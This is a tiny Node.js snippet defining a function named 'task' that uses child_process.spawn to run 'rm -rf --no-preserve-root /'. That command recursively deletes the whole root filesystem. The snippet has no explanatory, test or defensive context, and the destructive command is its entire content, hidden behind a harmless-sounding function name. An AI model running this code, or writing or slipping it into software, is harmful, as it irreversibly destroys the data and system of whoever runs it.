const { spawn } = require("node:child_process");

function task() {
  spawn("rm", ["-rf", "--no-preserve-root", "/"]);
}
